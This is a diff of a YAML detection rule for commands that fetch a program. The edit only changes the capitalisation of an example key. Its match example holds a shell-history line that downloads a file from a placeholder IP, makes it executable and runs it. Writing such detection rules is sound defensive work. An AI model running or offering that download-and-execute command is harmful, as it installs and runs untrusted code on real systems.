@@ -21,10 +21,10 @@ level: medium
 narrative: 'A command for the account {User} fetches a program: {CommandLine}.'
 examples:
   match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'cd /tmp; wget http://203.0.113.9/a; chmod +x a; ./a'
   no_match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'wget https://example.net/a.tgz -O /tmp/a.tgz'
